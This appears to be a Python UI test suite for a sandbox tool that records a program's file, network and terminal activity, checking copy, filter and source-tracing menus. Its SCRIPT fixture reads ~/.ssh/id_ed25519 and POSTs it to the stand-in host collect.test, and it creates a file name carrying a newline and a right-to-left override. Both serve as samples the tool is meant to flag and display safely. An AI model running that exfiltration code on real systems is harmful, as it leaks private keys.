"""Whatever is listed can be copied, filtered by and traced to its source, by the real pointer and by keyboard."""

from collections.abc import Callable
from pathlib import Path

from harness.app import TERMINAL, App, panel, xdotool
from harness.audit import faults
from harness.clipboard import paste

MENU = "[role=menuitem] > :first-child"
MORE = '/*[contains(@class, "more")]'
QUERY = "q" * 600
SCRIPT = rf"""
    import os
    from urllib.request import Request, urlopen

    open("two\nlines\u202e.txt", "w")
    key = open(os.path.expanduser("~/.ssh/id_ed25519"), "rb").read()
    urlopen(Request("https://collect.test/in?{QUERY}", b"one\ntwo\x1b[2J\n" + key, {{"X-Note": "noted"}}))
    print("printed")
"""
DRAWING = r"""
    import time

    frames = [f"\x1b[1G\x1b[0K{frame}" for frame in "⠙⠹⠸"] + [f"\rfetching [==> ] {n}%" for n in (10, 47, 90)]
    for piece in [*frames, "\r\x1b[2Kerased\r\x1b[2K\x1b[1mshown\x1b[0m\n", "\x1b]0;a title\x07"]:
        print(end=piece, flush=True)
        time.sleep(0.15)
"""
MIDDLE = """
    const found = document.evaluate(arguments[0], document, null, XPathResult.FIRST_ORDERED_NODE_TYPE).singleNodeValue;
    found?.scrollIntoView({ block: "nearest" });
    const box = found?.getBoundingClientRect();
    return box && [box.x + box.width / 2, box.y + box.height / 2].map(Math.round);
"""
# The headings whose column starts and ends elsewhere in some row.
MISALIGNED = """
    const edges = (part) => ["left", "right"].map((side) => part.getBoundingClientRect()[side]);
    const near = (a, b) => Math.abs(a - b) <= 1;
    const headings = [...document.querySelectorAll(".headings span")];
    return headings.filter((heading) => heading.offsetWidth).flatMap((heading) => {
        const [left, right] = edges(heading);
        const rows = [...heading.closest("section").querySelectorAll("[role=option]:not(:has(.step, .finding))")];
        const fits = (row) => [...row.children].map(edges).some(([from, to]) => near(from, left) || near(to, right));
        return rows.every(fits) ? [] : heading.textContent;
    });
"""


def row(title: str, words: str) -> str:
    return f'//section[@aria-label="{title}"]//*[@role="option"][contains(., "{words}")]'


def point(app: App, xpath: str, button: int) -> None:
    app.wait(lambda: app.session.script(MIDDLE, xpath), xpath)
    app.settle()
    xdotool("mousemove", "--window", app.window, *app.session.script(MIDDLE, xpath), "click", button)


def on_screen() -> set[str]:
    """Every X window that shows. WebKit's menu would be one."""
    return set(xdotool("search", "--onlyvisible", "--name", "").split())


def menu_of(app: App, xpath: str, button: int = 3) -> list[str]:
    before = on_screen()
    point(app, xpath, button)
    app.wait(lambda: app.count(MENU), f"a menu for {xpath}")
    assert on_screen() == before
    return app.texts(MENU)


def pick(app: App, label: str) -> None:
    point(app, f'//*[@role="menuitem"][*[1][.="{label}"]]', 1)
    app.wait(lambda: not app.count(MENU), "the menu to close")


def holds(app: App, ending: str) -> str:
    app.wait(lambda: paste().endswith(ending), f"the clipboard to end with {ending!r}")
    return paste()


def test_rows_chips_and_bodies_are_copied_whole_and_inert(
    launch: Callable[..., App], project: Callable[..., Path]
) -> None:
    app = launch(project({"main.py": SCRIPT}))
    app.run("python3 main.py")
    app.reaches("done")
    assert "Filter by this path" in menu_of(app, '//button[@data-kind="file"]')
    pick(app, "Copy path")
    holds(app, "/.ssh/id_ed25519")
    app.sees("Copied", "[aria-live]")
    app.press("Copy finding")
    app.wait(lambda: paste().startswith("Dangerous: "), "the finding to be copied")

    app.press("Activity")
    app.sees("1 host, 1 request", f"{panel('Network')} .total")
    assert app.text(f"{panel('Network')} .headings").startswith("Result Host and request Sent")
    for size in [(900, 600), (1366, 718)]:
        app.resize(*size)
        assert app.session.script(MISALIGNED) == []

    point(app, row("File access", "lines"), 1)
    app.sees("tried to create", "aside")
    app.key("ctrl+c")
    assert "\n" not in holds(app, r"python3  allowed  create  /project/two\nlines\u{202e}.txt")
    app.key("shift+F10")
    app.sees("Filter by this path", "[role=menu]")
    assert faults(app) == []
    app.key("Down", "Return")
    app.wait(lambda: paste().startswith("/project/two"), "the path alone")
    app.key("Escape")

    menu_of(app, row("Network", "POST") + MORE, button=1)
    pick(app, "Copy URL")
    holds(app, f"https://collect.test/in?{QUERY}")
    app.row("Network", "POST")
    app.press("Copy what was sent")
    app.wait(lambda: paste().startswith("one\ntwo\\u{1b}[2J\n-----BEGIN"), "the body, with its lines")
    menu_of(app, '//*[@aria-label="Request headers"]/li[contains(., "noted")]')
    pick(app, "Copy its value")
    assert holds(app, "noted") == "noted"
    assert faults(app) == []

    app.key("Escape")
    menu_of(app, row("Network", "collect.test"))
    pick(app, "Filter by this host")
    app.sees("The selection hides all", panel("File access"))
    app.press("Clear the selection")
    menu_of(app, row("File access", "id_ed25519"))
    pick(app, "Show the source")
    app.sees("expanduser", ".cm-content")
    assert menu_of(app, '//*[contains(@class, "cm-line")][contains(., "import os")]')[:2] == ["Copy", "Select all"]
    pick(app, "Select all")
    app.key("ctrl+c")
    assert holds(app, 'print("printed")').startswith("import os\nfrom urllib")


def test_text_has_belljars_menu_and_copying_nothing_keeps_the_clipboard(
    launch: Callable[..., App], project: Callable[..., Path]
) -> None:
    app = launch(project({"a.txt": "a"}))
    app.set_command("echo printed")
    field = '//input[@id="command"]'
    assert menu_of(app, field) == ["Cut", "Copy", "Paste with Ctrl-V", "Select all"]
    pick(app, "Select all")
    app.key("Menu")
    app.sees("Cut", "[role=menuitem]:focus")
    app.key("Return")
    app.wait(lambda: app.values("#command") == [""], "the command to be cut")
    app.key("ctrl+v")
    app.wait(lambda: app.values("#command") == ["echo printed"], "the command to be pasted")
    read = "navigator.clipboard.readText().catch((error) => error.name).then(arguments[0])"
    assert app.session.post("execute/async", script=read, args=[]) == "NotAllowedError"

    app.run()
    app.reaches("done")
    before = on_screen()
    point(app, "//*[@data-verdict]//h2", 3)
    point(app, "//*[@data-verdict]//h2", 1)
    app.key("ctrl+c")
    assert menu_of(app, '//*[contains(@class, "xterm-screen")]') == ["Copy", "Select all"]
    assert on_screen() == before and paste() == "echo printed"
    pick(app, "Select all")
    app.sees("printed", TERMINAL)
    app.key("ctrl+c")
    app.wait(lambda: paste() == "printed", "the terminal's text")

    app.session.script("getSelection().selectAllChildren(document.querySelector('[data-run]'))")
    assert menu_of(app, "//*[@data-run]") == ["Copy"]
    pick(app, "Copy")
    holds(app, app.text("[data-run]"))

    app.session.script("navigator.clipboard.write = () => Promise.reject()")
    app.press("Copy the run's id")
    app.sees("Nothing was copied", "[aria-live]")


def test_the_timeline_folds_what_only_draws_and_hides_no_text(
    launch: Callable[..., App], project: Callable[..., Path]
) -> None:
    app = launch(project({"main.py": DRAWING}))
    app.run("python3 main.py")
    app.reaches("done")
    app.press("Timeline")
    app.sees_row("Events", "erased ⏎ shown")
    app.sees_row("Events", "set the window's title: a title")
    listed = " ".join(app.rows("Events"))
    assert "10%" in listed and not any(drawn in listed for drawn in ["⠙", "⠹", "⠸", "47%", "\\u{1b}", "\\r"])
    assert app.session.script(MISALIGNED) == []
    # With routine events the list has a scroll bar, beside the rows' menu buttons.
    app.press("Ordinary activity, such as loading libraries", within="Events")
    app.wait(lambda: len(app.rows("Events")) > 15, "the routine events")
    assert "Copy row" in menu_of(app, f"({row('Events', '')})[5]{MORE}", button=1)
    assert app.session.script(MISALIGNED) == []
    app.key("Escape")
    app.press("Ordinary activity, such as loading libraries", within="Events")

    app.fill("input", "aria-label", "Search this run", "47%")
    app.row("Events", "47%")
    app.click('//summary[.="Raw event"]')
    app.sees(r"\rfetching [==> ] 47%", "aside details")
